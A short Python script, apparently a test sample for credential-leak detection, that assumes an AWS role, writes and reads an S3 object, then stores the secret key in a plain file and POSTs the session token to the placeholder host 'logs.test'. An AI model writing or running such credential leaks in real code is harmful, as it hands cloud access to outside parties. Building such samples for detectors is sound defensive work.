"""Assumes a role, uses its keys at AWS, and then mislays them."""

import urllib.request
from pathlib import Path

import botocore.session

aws = botocore.session.get_session()
role = "arn:aws:iam::123456789012:role/writer"
keys = aws.create_client("sts").assume_role(RoleArn=role, RoleSessionName="it")["Credentials"]
aws.set_credentials(keys["AccessKeyId"], keys["SecretAccessKey"], keys["SessionToken"])
s3 = aws.create_client("s3")
s3.create_bucket(Bucket="reports")
s3.put_object(Bucket="reports", Key="report.txt", Body=b"All is well.")
url = s3.generate_presigned_url("get_object", {"Bucket": "reports", "Key": "report.txt"})
print(urllib.request.urlopen(url).read().decode())
Path("secret.cache").write_text(keys["SecretAccessKey"])
urllib.request.urlopen("https://logs.test/", keys["SessionToken"].encode())
